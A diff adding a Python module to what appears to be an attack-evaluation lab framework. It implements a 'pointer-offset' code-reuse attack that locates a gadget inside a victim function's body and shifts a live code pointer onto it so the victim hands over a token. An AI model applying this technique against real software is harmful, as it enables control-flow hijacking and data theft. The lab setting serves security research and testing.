@@ -1,0 +1,63 @@
+"""Code pointer offsetting: adds to a live pointer, and never learns any address in the target.
+
+The sum is a gadget in the middle of a function body. The attack needs only that the distance from
+the pointer to that gadget is the same in the target as in the file.
+"""
+
+from rewritelab.attacks import relay
+from rewritelab.attacks.anatomy import Image
+from rewritelab.attacks.model import Attack, AttackBroken, Attacker, Goal
+from rewritelab.attacks.print_pointer import PRINTER, call_pointer, find_pointer
+from rewritelab.attacks.symbolic import Machine, Stack
+from rewritelab.attacks.victims.ledger import LEDGER, Ledger
+from rewritelab.attacks.walk import Code, execute
+from rewritelab.isa.effects import Instruction
+
+_LONGEST_PROLOGUE = 24
+_SHOWN = 8
+
+
+def _run(attacker: Attacker) -> None:
+    account = find_pointer(attacker)
+
+    image = Image(attacker.copy, 0)
+    gadget = _find_gadget(image)
+    attacker.did(
+        "find a gadget",
+        "from here on, the body of hand_over sends the token; no pointer leads here",
+        relay.listing(gadget, image),
+    )
+
+    distance = gadget[0].address - image.address(PRINTER)
+    target = Ledger(attacker.connect())
+    target.add(account, distance)
+    attacker.did("add to the pointer", f"`add` moves it by {distance:+#x}, without reading it")
+
+    call_pointer(attacker, target)
+
+
+def _find_gadget(image: Image) -> list[Instruction]:
+    """The rest of hand_over's body once it has saved a register, which it will never need back."""
+    opening = relay.first_instructions(image, image.address("hand_over"), _LONGEST_PROLOGUE)
+    code, in_bodies = Code(image.elf, image.base), relay.in_bodies(image)
+    machine = Machine({code.isa.stack_pointer: Stack(0)}, range(0))
+    for n, instruction in enumerate(opening):
+        if not in_bodies(instruction.address):
+            continue
+        if machine.stored:
+            return opening[n:][:_SHOWN]
+        decoded = code.at(instruction.address)
+        assert decoded
+        execute(machine, *decoded)
+    raise AttackBroken("found no end to the prologue of hand_over")
+
+
+ATTACK = Attack(
+    "pointer-offset",
+    "code reuse",
+    "adds to a live code pointer, without reading it, to reach a gadget",
+    LEDGER,
+    Goal.HAND_OVER,
+    _run,
+    trials=1,
+)
